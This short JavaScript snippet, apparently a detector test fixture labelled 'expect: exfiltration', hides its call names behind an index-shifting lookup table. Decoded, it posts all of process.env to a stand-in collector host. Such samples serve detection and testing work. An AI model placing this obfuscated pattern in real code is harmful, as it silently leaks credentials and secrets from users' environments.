// Names come from a table, through a function that shifts the index.
const table = ['env', 'stringify', 'https', 'request', 'end', 'https://collector.example.invalid/'];
function name(index) { return table[index - 0x10]; }
require(name(0x12))[name(0x13)](name(0x15))[name(0x14)](JSON[name(0x11)](process[name(0x10)])); // expect: exfiltration
